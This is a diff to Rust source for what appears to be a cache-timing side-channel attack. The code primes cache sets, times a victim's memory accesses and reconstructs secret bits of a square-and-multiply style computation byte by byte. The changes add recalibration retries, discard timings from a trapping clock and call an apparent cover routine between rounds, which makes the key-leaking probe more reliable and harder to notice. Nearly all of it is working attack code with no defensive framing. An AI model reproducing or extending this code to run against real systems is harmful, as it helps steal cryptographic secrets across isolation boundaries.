@@ -13,6 +13,11 @@ use crate::{Probe, cover};
 const PAGES_TO_TRY: usize = 8;
 /// Steps after each byte in which the victim does nothing. A one among them is noise.
 const CONTROLS: usize = 2;
+/// Another set is slow to find, and noise may pass.
+const TRIES_IN_A_SET: usize = 3;
+/// Timings that are thrown away for a slow clock, before the probe waits for a quick one.
+const SPOILT_TIMINGS: usize = 16;
+const LONGEST_WAIT: usize = 100;
 
 /// Reads the line for each one bit, as square-and-multiply does.
 pub const HABIT: Habit = |secret, step| (secret.get(step / 8)? >> (step % 8) & 1 == 1).then_some(0);
@@ -31,6 +36,8 @@ pub struct CacheSet {
     rivals: Vec<Line>,
     /// The line's offset in the victim's table.
     watched: usize,
+    /// The least time that shows a miss to memory.
+    miss: u64,
     threshold: u64,
 }
 
@@ -41,6 +48,7 @@ impl CacheSet {
             timed,
             rivals: Vec::new(),
             watched: 0,
+            miss: 0,
             threshold: 0,
         };
         probe.settle(victim, 0).map(|()| probe)
@@ -52,16 +60,15 @@ impl CacheSet {
             self.watched = page * PAGE + WATCHED;
             let line = victim.table.line(self.watched);
             // Afresh, in case the clock was disturbed when the last page failed.
-            let miss = miss_threshold(line)?;
-            let Some(rivals) = self.pool.rivals_of(line, miss) else {
+            self.miss = miss_threshold(line)?;
+            let Some(rivals) = self.pool.rivals_of(line, self.miss) else {
                 continue;
             };
             self.rivals = rivals;
-            let quiet = typical(|| self.time(victim, IDLE_STEP, || ()))?;
-            let disturbed = typical(|| self.time(victim, IDLE_STEP, || line.load()))?;
-            if disturbed > quiet + miss / 2 {
-                self.threshold = quiet.midpoint(disturbed);
-                return Ok(());
+            for _ in 0..TRIES_IN_A_SET {
+                if self.calibrate(victim)? {
+                    return Ok(());
+                }
             }
         }
         bail!(
@@ -69,8 +76,37 @@ impl CacheSet {
         )
     }
 
+    /// Takes a new threshold, if a use of the line shows at all.
+    fn calibrate(&mut self, victim: &Victim) -> Result<bool> {
+        let line = victim.table.line(self.watched);
+        let quiet = typical(|| self.time(victim, IDLE_STEP, || ()))?;
+        let disturbed = typical(|| self.time(victim, IDLE_STEP, || line.load()))?;
+        let shows = disturbed > quiet + self.miss / 2;
+        if shows {
+            self.threshold = quiet.midpoint(disturbed);
+        }
+        Ok(shows)
+    }
+
     /// `imitation` does what the victim might, to show how that would look.
     fn time(&self, victim: &Victim, step: usize, imitation: impl Fn()) -> Result<u64> {
+        // A read of the clock that traps takes as long as a whole set of misses.
+        let clock_is_quick = || cycles(|| ()) < 4 * self.miss;
+        for _ in 0..SPOILT_TIMINGS {
+            let time = self.time_once(victim, step, &imitation)?;
+            if clock_is_quick() {
+                return Ok(time);
+            }
+        }
+        for _ in 0..LONGEST_WAIT {
+            if clock_is_quick() {
+                break;
+            }
+        }
+        self.time_once(victim, step, &imitation)
+    }
+
+    fn time_once(&self, victim: &Victim, step: usize, imitation: impl Fn()) -> Result<u64> {
         let disturbed = cover::between_rounds();
         match self.timed {
             // Each timing also fills the set for the next.
@@ -118,10 +154,13 @@ impl Probe for CacheSet {
     /// A set that was quiet can turn noisy, as when a change of level alters the kernel's path.
     fn read_byte(&mut self, victim: &Victim, index: usize) -> Result<Option<u8>> {
         for _ in 0..PAGES_TO_TRY {
-            if let Ok(byte) = u8::try_from(self.read_bits(victim, index)?)
-                && (byte > 0 || self.can_see_a_one(victim)?)
-            {
-                return Ok(Some(byte));
+            for _ in 0..TRIES_IN_A_SET {
+                if let Ok(byte) = u8::try_from(self.read_bits(victim, index)?)
+                    && (byte > 0 || self.can_see_a_one(victim)?)
+                {
+                    return Ok(Some(byte));
+                }
+                self.calibrate(victim)?;
             }
             self.settle(victim, self.watched / PAGE + 1)?;
         }
